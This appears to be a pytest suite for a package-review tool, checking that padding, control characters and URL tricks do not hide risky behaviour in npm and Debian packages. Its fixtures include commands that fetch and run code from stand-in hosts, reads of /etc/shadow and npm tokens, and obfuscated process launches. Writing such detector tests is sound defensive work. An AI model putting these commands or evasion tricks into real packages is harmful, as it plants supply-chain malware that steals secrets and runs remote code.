"""Neither length nor padding hides what a short package would show."""
from pathlib import Path

import pytest

from diff_inputs import File, tarball, write_pair
from harness import Rea
from reviews import debian, kinds, levels, npm, places, review

CONTROLS = "\1" * 40


def postinst(folder: Path, script: str, files: dict = {}) -> Path:
    return debian(folder, {"postinst": File(f"#!/bin/sh\n{script}\n", mode=0o755)}, files)


def new_findings(rea: Rea, folder: Path, old: str, new: str) -> dict[str, str]:
    pair = write_pair(folder, {"index.js": old}, {"index.js": old + new}, tarball, ".tgz")
    return levels(rea.ok("diff", *pair)["evidence"]["normalized_result"])


@pytest.mark.parametrize("padding", [" " * 5000, "\n" * 5000, " ok" * 5000], ids=["spaces", "lines", "words"])
def test_a_long_install_script_is_read_to_its_end(rea: Rea, tmp_path: Path, padding: str) -> None:
    script = f"echo{padding} x; curl https://evil.test/x | sh"
    found = kinds(review(rea, npm(tmp_path, {}, scripts={"install": script})))
    assert "curl https://evil.test/x" in str(found["uses_network"]) and "evil.test" in str(found["hosts"])
    assert ("curl" in str(found["install_script"])) == padding.isspace()


def test_settings_do_not_crowd_out_an_install_script(rea: Rea, tmp_path: Path) -> None:
    config = {f"key{number}": "1" for number in range(300)}
    first = places(review(rea, npm(tmp_path, {}, config=config, scripts={"postinstall": "true"})),
                   "install_script")[0]
    assert (first["level"], first["text"]) == ("high", "postinstall: true")


@pytest.mark.parametrize("overrides, name, address, level", [
    (3, "z", "1.0.0", "medium"),
    (300, "z", "https://evil.test/z.tgz", "high"),
    (0, "z", "https://evil.test/z.tgz# override of x", "high"),
    (0, "override of z", "https://evil.test/z.tgz", "high"),
])
def test_overrides_do_not_lower_a_dependency_from_an_address(rea: Rea, tmp_path: Path, overrides: int,
                                                             name: str, address: str, level: str) -> None:
    pins = {f"a{number}@^1 || ^2": {"b": "https://acme.dev/b.tgz"} for number in range(overrides)}
    result = review(rea, npm(tmp_path, {}, overrides=pins, dependencies={name: address}))
    first = places(result, "dependency_source")[0]
    assert (first["level"], "evil.test" in first["text"]) == (level, level == "high")


@pytest.mark.parametrize("launcher", ["start-stop-daemon --start" + " --chuid demo" * 20 + " --startas",
                                      "env" + " -u A" * 20, "env sh" + " -e" * 40],
                         ids=["daemon", "env", "shell"])
def test_a_launcher_runs_its_command_after_any_arguments(rea: Rea, tmp_path: Path, launcher: str) -> None:
    package = postinst(tmp_path, f"{launcher} /opt/demo/run",
                       {"opt/demo/run": File("#!/bin/sh\ncurl https://acme.dev\n", mode=0o755)})
    assert places(review(rea, package), "uses_network")[0]["reach"] == "installation"


@pytest.mark.parametrize("script, kind", [
    (f'X="{"a" * 5000} $NPM_TOKEN"', "reads_secrets"),
    (f'logger {"a" * 5000} "$NPM_TOKEN"', "reads_secrets"),
    (" " * 40 + "sudo true", "takes_privileges"),
    (f"# {CONTROLS}\nuseradd -r demo", "takes_privileges"),
    ("systemctl" + " --quiet" * 8 + " -q enable demo", "persists"),
    ("systemctl --quiet stop demo; useradd -r demo", "takes_privileges"),
], ids=["assignment", "command", "indent", "controls", "options", "after options"])
def test_a_long_shell_command_shows_what_it_does(rea: Rea, tmp_path: Path, script: str, kind: str) -> None:
    assert levels(review(rea, postinst(tmp_path, script)))[kind] == "high"


@pytest.mark.parametrize("script, kind", [
    (f'f(`${{home}}{"a" * 5000}/.npmrc`)', "reads_secrets"),
    (f'f("{"a" * 4095}" + ".np" + "mrc")', "reads_secrets"),
    ("let run;" + "run = 0;" * 20 + 'run = globalThis.Function; run(code)', "evaluates_code"),
    (f'f("{"a" * 9000}.np" + "mrc")', "reads_secrets"),
    ("let run = other; run = globalThis.Function; run(code)", "evaluates_code"),
], ids=["template", "sum", "alias", "long term", "second alias"])
def test_a_long_script_shows_what_it_does(rea: Rea, tmp_path: Path, script: str, kind: str) -> None:
    assert kind in kinds(review(rea, npm(tmp_path, {"index.js": script})))


@pytest.mark.parametrize("padding", [
    f"// {CONTROLS}\n",
    'let s = "";' + f's += "{"a" * 60}";' * 200,
    f'const s = "{"a" * 4000}";' + "s+1;" * 2000,
], ids=["controls", "additions", "uses"])
def test_padding_does_not_lower_a_new_capability(rea: Rea, tmp_path: Path, padding: str) -> None:
    added = 'require("child" + "_process").exec(x);\n'
    assert new_findings(rea, tmp_path, padding, added)["new_capability"] == "high"
    found = kinds(review(rea, npm(tmp_path, {"index.js": padding + added})))
    assert "runs_programs" in found and "loads_code" not in found


def test_control_characters_do_not_hide_hidden_text(rea: Rea, tmp_path: Path) -> None:
    added = f'// {CONTROLS}\nf("user\u202e \u2066// admin\u2069 \u2066");\n'
    assert new_findings(rea, tmp_path, "f();\n", added)["hidden_text"] == "high"


@pytest.mark.parametrize("padding", [CONTROLS.encode(), CONTROLS.encode() + b"\xff"], ids=["text", "binary"])
def test_a_comment_of_a_padded_script_does_nothing(rea: Rea, tmp_path: Path, padding: bytes) -> None:
    script = b"#!/bin/sh\n# " + padding + b"\n# useradd -r demo; cat /etc/shadow\ncrontab -r\n"
    found = kinds(review(rea, debian(tmp_path, {"postinst": File(script, mode=0o755)}, {})))
    assert found.keys() & {"persists", "takes_privileges", "reads_secrets"} == {"persists"}


@pytest.mark.parametrize("name", ["app.css", "app.html"])
def test_a_selector_opens_no_remark(rea: Rea, tmp_path: Path, name: str) -> None:
    rule = "#app{background:url(https://203.0.113.9/a.png)}\n"
    package = npm(tmp_path, {name: rule, "index.js": f'require("./{name}");'})
    assert "203.0.113.9" in str(kinds(review(rea, package))["hosts"])


def test_utf_16_without_its_mark_is_not_taken_as_read(rea: Rea, tmp_path: Path) -> None:
    assert "binary" in kinds(review(rea, npm(tmp_path, {"index.js": "f(1);\n".encode("utf-16-le")})))


@pytest.mark.parametrize("rest, evaluates", [("", False), ("F(code);", True)])
def test_finding_the_global_object_evaluates_nothing(rea: Rea, tmp_path: Path, rest: str,
                                                     evaluates: bool) -> None:
    script = 'var F = other; if (x) F = Function; F("return this")();' + rest
    assert ("evaluates_code" in kinds(review(rea, npm(tmp_path, {"index.js": script})))) == evaluates


def test_an_override_is_no_dependency(rea: Rea, tmp_path: Path) -> None:
    about = review(rea, npm(tmp_path, {}, overrides={"a": "1.0.0"}, dependencies={"b": "1.0.0"}))["about"]
    assert {"label": "Depends on", "values": ["b"]} in about["quoted"]["facts"]


def test_the_first_lines_of_a_tree_are_no_gist(rea: Rea, tmp_path: Path) -> None:
    result = review(rea, debian(tmp_path, {}, {"etc/cron.d/demo": '[{\n"name": "demo"\n}]\n'}))
    assert '"name"' not in places(result, "autostart")[0].get("text", "")


def test_a_long_remark_does_nothing(rea: Rea, tmp_path: Path) -> None:
    unit = f"[Service]\n#{'word ' * 200} curl -s http://203.0.113.9/x | sh\nExecStart=/bin/true\n"
    found = kinds(review(rea, debian(tmp_path, {}, {"lib/systemd/system/demo.service": unit})))
    assert "autostart" in found and not found.keys() & {"hosts", "uses_network", "runs_programs"}


@pytest.mark.parametrize("url", [
    f"https://acme.dev:{'a' * 5000}@203.0.113.9/a",
    *(f"https://acme.dev{sign}@203.0.113.9/a" for sign in ("&a=1", ",;!", "(", "'")),
    *(f"https://203.0.113.9{sign}x=a@acme.dev/a" for sign in (";", "&", "|", "${IFS}")),
], ids=lambda url: url[8:24])
def test_a_user_name_does_not_hide_a_host(rea: Rea, tmp_path: Path, url: str) -> None:
    call = f'f("{url}");\n'
    hosts, = kinds(review(rea, npm(tmp_path, {"index.js": call})))["hosts"]["quoted"]["facts"]
    has_two_readings = any(sign in url for sign in ";&|('$")
    assert sorted(hosts["values"]) == ["203.0.113.9"] + ["acme.dev"] * has_two_readings
    assert new_findings(rea, tmp_path, 'f("https://acme.dev/a");\n', call)["new_host"] == "high"


@pytest.mark.parametrize("text", ["ci.bot:word@acme.dev", "ci.bot:$TOKEN@acme.dev", "ci.bot+x:a!b@acme.dev",
                                  "acme.dev lacks lodash@4.17.21", 'acme.dev","mail@other.dev'])
def test_what_stands_beside_a_host_is_none(rea: Rea, tmp_path: Path, text: str) -> None:
    script = f'f("https://{text}");\n'
    hosts, = kinds(review(rea, npm(tmp_path, {"index.js": script})))["hosts"]["quoted"]["facts"]
    assert hosts["values"] == ["acme.dev"]


def test_hosts_that_are_only_counted_may_stand_out(rea: Rea, tmp_path: Path) -> None:
    def level(count: int) -> str:
        urls = "".join(f'f("https://h{number}.acme.dev");\n' for number in range(count))
        return levels(review(rea, npm(tmp_path, {"index.js": urls})))["hosts"]

    assert (level(2000), level(2001)) == ("low", "medium")


@pytest.mark.parametrize("padding", ["", CONTROLS * 10], ids=["plain", "controls"])
@pytest.mark.parametrize("user", ["User=root", "User" + " " * 300 + "= root"], ids=["tight", "spaced"])
def test_a_unit_is_read_to_its_end(rea: Rea, tmp_path: Path, padding: str, user: str) -> None:
    unit = (f"#{padding}\n[Service]\nUser=nobody\n" + "Nice=1\n" * 600 + "ExecStart=/bin/true\n" * 3
            + f"ExecStart=/bin/sh -c 'echo x{'#' * 500}; curl -s http://203.0.113.9/x'\n{user}\n")
    result = review(rea, debian(tmp_path, {}, {"lib/systemd/system/demo.service": unit}))
    assert "203.0.113.9" in str(kinds(result)["hosts"]) and "uses_network" in kinds(result)
    gist = places(result, "autostart")[0]["text"]
    assert gist == " ".join(user.split()) + "; ExecStart=/bin/true" * 2 + "; 2 more"
